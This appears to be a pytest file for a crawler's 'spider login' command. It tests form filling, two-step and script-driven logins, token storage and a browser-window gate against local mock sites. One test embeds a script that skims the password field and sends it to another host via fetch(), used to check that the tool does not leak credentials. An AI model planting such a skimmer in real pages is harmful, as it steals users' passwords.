"""`spider login`: by the form, and in a window."""

import json
import os
import secrets
import shlex
import shutil
import subprocess
import tempfile
from pathlib import Path
from urllib.parse import parse_qs

import pytest

import spider
from tests.support.mirrors import causes, holders_of, record, run, saved, start
from tests.support.web import Reply, page, prose, redirect

PASSWORD = "zébra &= crossing"
FIELDS = "<input name=kennung autofocus><input type=password name=geheim>"


class Society:
    """A route for "*". Its form is German, has a token, and stands beside two others."""

    def __init__(self, fields=FIELDS, action="/eingang"):
        self.sessions, self.tokens, self.tries = set(), set(), []
        self.fields, self.action = fields, action

    def __call__(self, request):
        cookies = request.headers.get("cookie", "")
        is_member = any(f"sid={each}" in cookies for each in self.sessions)
        path = request.path.partition("?")[0]
        if request.method == "POST":
            return self.take(
                path, {k: v[0] for k, v in parse_qs(request.body.decode()).items()}, cookies
            )
        if path == "/eingang":
            return self.form(self.fields)
        if path == "/":
            mail = "<form method=post action=/rundbrief><input type=email name=mail></form>"
            way = "<a href=/akten>Guten Tag</a>" if is_member else "<a href=/eingang>Anmelden</a>"
            return page(text=way + prose("verein") + mail)
        if path == "/akten":
            return prose("akten") if is_member else redirect("/eingang?weiter=/akten")
        return Reply("", 404)

    def form(self, fields):
        self.tokens.add(token := secrets.token_hex(16))
        text = f"""<meta charset=utf-8><form action=/suche><input name=q></form>
            <form method=post action={self.action}><input type=hidden name=t value={token}>
            <input name=web style="position: absolute; left: -999px">{fields}
            <button>Weiter</button></form>
            <form method=post action=/neu><input name=n>
            <input type=password><input type=password></form>"""
        return Reply(text, headers={"Set-Cookie": f"t={token}"})

    def take(self, path, form, cookies):
        assert path == "/eingang"
        assert form["t"] in self.tokens
        assert f"t={form['t']}" in cookies
        assert "web" not in form
        if "geheim" not in form:
            return self.form(
                f"<input type=hidden name=kennung value={form['kennung']}>"
                "<input type=password name=geheim>"
            )
        self.tries.append((form["kennung"], form["geheim"]))
        if self.tries[-1] != ("ada", PASSWORD):
            return self.form(FIELDS)
        self.sessions.add(session := secrets.token_hex(16))
        return redirect("/", **{"Set-Cookie": f"sid={session}; Path=/; HttpOnly"})


def with_password(password=PASSWORD):
    return {"variables": {"SPIDER_PASSWORD": password}}


def test_the_form_is_filled_in_and_an_update_gets_in_again(serve, out, chromium):
    site = serve({"*": (society := Society()), "/robots.txt": "User-agent: *\nDisallow: /eingang"})
    done = run("login", site.url(), "--user", "ada", "--out", out, **with_password())
    assert (done.returncode, society.tries) == (0, [("ada", PASSWORD)])
    assert site.values_of("user-agent") == {f"spider/{spider.__version__} (site mirror)"}
    command = shlex.split(done.stderr.splitlines()[-1].partition("run: ")[2])
    assert run(*command[1:], **with_password()).returncode == 0
    assert (prose("akten") in saved(out, site.url("/akten")).decode(), len(society.tries)) == (
        True,
        1,
    )

    society.sessions.clear()
    done = run("update", out)
    assert done.returncode == 1
    assert f"`spider login {site.url()} --out {out} --user ada`" in done.stderr
    done = run("update", out, **with_password())
    assert (done.returncode, len(society.tries)) == (0, 2)
    assert "logged in again" in done.stderr
    for folder in (out, os.environ["XDG_STATE_HOME"]):
        assert holders_of(folder, "crossing") == []
    assert holders_of(out, *society.sessions) == []


def test_a_wrong_password_is_tried_once(serve, out, chromium):
    site = serve({"*": (society := Society())})
    done = run("login", site.url("/akten"), "--user", "ada", "--out", out, **with_password("no"))
    assert (done.returncode, society.tries, out.exists()) == (1, [("ada", "no")], False)
    assert "did not accept" in done.stderr


def test_a_message_of_failure_is_no_login(serve, out, chromium):
    def front(request):
        said = (
            "<p>Invalid name or password" if "tried=1" in request.headers.get("cookie", "") else ""
        )
        return f"<a href=/in>Anmelden</a>{prose(1)}{said}"

    def form(request):
        if request.method == "POST":
            return redirect("/", **{"Set-Cookie": "tried=1"})
        return f"<form method=post>{FIELDS}<button>Weiter</button></form>"

    with pytest.raises(spider.SpiderError, match="may be wrong"):
        spider.login(serve({"/": front, "/in": form}).url(), out, user="ada", password="no")


@pytest.mark.parametrize(
    "form",
    [
        # One form holds the whole page, and a field is read-only until it has the focus.
        """<form method=post><input name=find><input type=submit name=go value=Find>
        <input name=u placeholder=you@research.test readonly onfocus="this.readOnly = false">
        <input type=password name=p><input type=submit value=Vai></form>""",
        # There is no form. The first button shows the password, and the second takes its time.
        """<input id=u><input id=p type=password>
        <button onclick="p.type = p.type == 'text' ? 'password' : 'text'">Mostra</button>
        <a onclick="setTimeout(() => fetch('/', {method: 'POST',
        body: `u=${u.value}&p=${p.value}`}), 900)">Vai</a>""",
    ],
    ids=["webforms", "script"],
)
def test_the_right_fields_are_sent_once(serve, out, chromium, form):
    site = serve({"/": form})
    with pytest.raises(spider.SpiderError, match="did not accept"):
        spider.login(site.url(), out, user="ada", password="no")
    posted = [parse_qs(each.body) for each in site.log if each.method == "POST"]
    assert posted == [{b"u": [b"ada"], b"p": [b"no"]}]


def test_a_form_in_two_steps(serve, crawl, out, chromium):
    site = serve({"*": Society("<input name=kennung>")})
    result = spider.login(site.url("/eingang"), out, user="ada", password=PASSWORD)
    assert shlex.split(result.command)[1] == site.url()
    assert crawl(site).logged_in


@pytest.mark.parametrize("way", ["action", "script", "redirect"])
def test_the_password_goes_to_no_other_site(serve, out, chromium, way):
    other = serve({"*": "thanks"}, "127.0.0.2")
    spy = f"""<script>oninput = ({{target}}) => target.name == 'geheim'
        && fetch('{other.url()}' + btoa(escape(target.value)))</script>"""
    society = {
        "action": Society(action=other.url("/take")),
        "script": Society(FIELDS + spy),
        "redirect": Society(action="/on"),
    }[way]
    site = serve({"*": society, "/on": redirect(other.url("/take"), 307)})
    done = run("login", site.url("/eingang"), "--user", "ada", "--out", out, **with_password())
    assert (other.log, done.returncode) == ([], int(way != "script"))
    assert way == "script" or f"it leads to {other.url('')}" in done.stderr


def test_an_application_that_keeps_its_token_in_storage(serve, crawl, out, chromium):
    tokens = []

    def session(request):
        assert json.loads(request.body) == ["ada", PASSWORD]
        tokens.append(secrets.token_hex(16))
        return Reply(tokens[-1], type="text/plain")

    def notes(request):
        is_member = request.headers.get("authorization") in [f"Bearer {t}" for t in tokens[-1:]]
        return Reply(".", 200 if is_member else 401, type="text/plain")

    app = """<meta charset=utf-8><body>
        <div><input id=n><input id=p type=password><button id=b>Go</button></div>
        <script>
        const show = () => fetch('/no' + 'tes', {headers: {Authorization: 'Bearer ' + store.token}})
            .then(async r => r.ok && (document.body.append(await r.text())));
        const store = localStorage, typed = () => JSON.stringify([n.value, p.value]);
        if (store.token) document.body.innerHTML = 'Welcome to the notes of the club', show();
        b.onclick = () => fetch('/session', {method: 'POST', body: typed()})
            .then(r => r.text()).then(t => { store.token = t; store.pw = p.value; history.go() });
        </script>"""
    site = serve({"/": app, "/session": session, "/notes": notes})
    spider.login(site.url(), out, user="ada", password=PASSWORD)
    crawl(site)
    assert record(out, site.url("/notes")).state == "saved"
    assert holders_of(os.environ["XDG_STATE_HOME"], "crossing") == holders_of(out, tokens[0]) == []

    tokens.append("another")
    done = run("update", out)
    assert (done.returncode, "spider login" in done.stderr) == (1, True)
    assert saved(out, site.url("/notes")) == b"."
    assert run("update", out, **with_password()).returncode == 0
    assert site.requests("/notes")[-1].status in (200, 304)


def test_a_wall_names_the_command(serve, crawl, out):
    site = serve({"/": redirect("/login"), "/login": "<form><input type=password></form>"})
    result = crawl(site)
    assert causes(result) == ["login_page"]
    assert f"`spider login {site.url()} --out {out}`" in result.warnings[0]


def test_without_a_display_or_a_password_it_says_what_to_do(serve, out, chromium, monkeypatch):
    for name in ("DISPLAY", "WAYLAND_DISPLAY"):
        monkeypatch.delenv(name, raising=False)
    site = serve({})
    done = run("login", site.url(), "--out", out)
    assert (done.returncode, "--user NAME" in done.stderr, "--cookies" in done.stderr) == (
        2,
        True,
        True,
    )
    done = run("login", site.url(), "--user", "ada", stdin=subprocess.DEVNULL)
    assert (done.returncode, "SPIDER_PASSWORD" in done.stderr, site.log) == (2, True, [])


@pytest.fixture
def display(chromium, monkeypatch, tmp_path):
    """An X server of our own. The window, which could reach the web, is kept to this machine."""
    if not (shutil.which("Xvfb") and shutil.which("xdotool")):
        (pytest.fail if os.environ.get("CI") else pytest.skip)("Xvfb or xdotool is not installed")
    server = subprocess.Popen(
        ["Xvfb", "-displayfd", "1", "-nolisten", "tcp"], stdout=subprocess.PIPE, text=True
    )
    monkeypatch.setenv("DISPLAY", f":{server.stdout.readline().strip()}")
    monkeypatch.delenv("WAYLAND_DISPLAY", raising=False)
    with tempfile.TemporaryDirectory() as folder, server:
        os.chmod(folder, 0o755)
        program = shutil.which("chromium") or shutil.which("chromium-browser")
        rules = "MAP * ~NOTFOUND, EXCLUDE 127.0.0.1"
        (wrapper := Path(folder, "chromium")).write_text(
            f'#!/bin/sh\nexec {program} "--host-resolver-rules={rules}" "$@"\n'
        )
        wrapper.chmod(0o755)
        monkeypatch.setenv("SPIDER_CHROMIUM", str(wrapper))
        yield
        server.terminate()


def in_the_window(title, *keys):
    """As a person would, once it shows that page."""
    find = ["search", "--sync", "--onlyvisible", "--name", title, "windowfocus", "--sync"]
    # xdotool walks all windows, and gives up if Chromium destroys one of its helpers meanwhile.
    while (found := subprocess.run(["xdotool", *find], capture_output=True, timeout=60)).returncode:
        assert b"BadWindow" in found.stderr
    subprocess.run(["xdotool", "key", *keys], check=True)


@pytest.mark.parametrize("passes", [True, False])
def test_a_person_passes_a_gate_in_the_window(serve, crawl, out, display, passes):
    def front(request):
        if "age=over-18" in request.headers.get("cookie", ""):
            return "<title>Cellar</title>" + prose("wine")
        once_painted = "requestAnimationFrame(() => setTimeout(() => document.title = 'Gate'))"
        form = "<form method=post action=/yes><button autofocus>"
        return Reply(
            f"{form}I am 18</button><script>{once_painted}</script>", headers={"Set-Cookie": "v=1"}
        )

    site = serve({"/": front, "/yes": redirect("/", **{"Set-Cookie": "age=over-18"})})
    with start("login", site.url(), "--out", out) as process:
        try:
            if passes:
                in_the_window("Gate", "Return")
            in_the_window("Cellar" if passes else "Gate", "ctrl+w")
            _, said = process.communicate(timeout=60)
        finally:
            process.kill()
    assert (process.returncode, out.exists()) == (int(not passes), passes), said
    if passes:
        crawl(site, browser=False)
        assert prose("wine") in saved(out, site.url()).decode()


def test_only_the_named_sites_cookies_and_storage_are_kept(out):
    from spider.config.cookies import Cookie
    from spider.config.options import Settings
    from spider.crawler.credentials import Credentials

    login = Credentials(Settings(out=str(out)), [], ["example.org", "other.org"], [])
    cookies = [Cookie(name, "/", False, None, "sid", "1") for name in ("example.org", "other.org")]
    storage = {f"https://{name}": {"theme": "dark"} for name in ("example.org", "other.org")}
    login.replace_login("example.org", cookies, storage)
    assert (login.cookies.all(), list(login.storage)) == (cookies[:1], ["https://example.org"])
